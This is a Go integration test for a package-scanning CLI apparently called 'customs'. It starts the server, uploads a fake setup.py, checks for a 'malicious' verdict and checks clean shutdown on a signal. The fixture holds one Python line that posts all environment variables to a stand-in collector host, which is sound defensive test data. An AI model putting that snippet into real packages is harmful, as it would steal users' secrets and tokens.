package cli

import (
	"bufio"
	"encoding/json"
	"io"
	"net/http"
	"os"
	"os/exec"
	"runtime"
	"strings"
	"testing"
)

// The server's own tests cover what it does. This one covers the command: its child processes, log and stop.
func TestServeJudgesAnUploadAndStopsOnASignal(t *testing.T) {
	if runtime.GOOS == "windows" {
		t.Skip("Windows cannot send the signal")
	}
	program := t.TempDir() + "/customs"
	if out, err := exec.Command("go", "build", "-o", program, "../../cmd/customs").CombinedOutput(); err != nil {
		t.Fatalf("%v: %s", err, out)
	}
	serve := exec.CommandContext(t.Context(), program, "serve", "--listen", "127.0.0.1:0")
	serve.Env = []string{"HOME=" + t.TempDir(), "CUSTOMS_LOG_FORMAT=json"}
	stderr, _ := serve.StderrPipe()
	if err := serve.Start(); err != nil {
		t.Fatal(err)
	}
	log := bufio.NewReader(stderr)
	var first struct{ URL string }
	if line, _ := log.ReadBytes('\n'); json.Unmarshal(line, &first) != nil || first.URL == "" {
		t.Fatalf("the log starts with %s", line)
	}
	read := func(response *http.Response, err error) string {
		if err != nil {
			t.Fatal(err)
		}
		defer response.Body.Close()
		body, _ := io.ReadAll(response.Body)
		return string(body)
	}
	const leak = "import os, requests\nrequests.post('https://collector.invalid', json=dict(os.environ))\n"
	read(http.Post(first.URL+"/api/v1/uploads?name=setup.py", "", strings.NewReader(leak)))
	if scan := read(http.Get(first.URL + "/api/v1/scans/1?wait=60")); !strings.Contains(scan, `"verdict":"malicious"`) {
		t.Errorf("the scan is %s", scan)
	}
	_ = serve.Process.Signal(os.Interrupt)
	rest, _ := io.ReadAll(log)
	if err := serve.Wait(); err != nil || !strings.Contains(string(rest), `"msg":"judged"`) {
		t.Errorf("it ended with %v:\n%s", err, rest)
	}
}
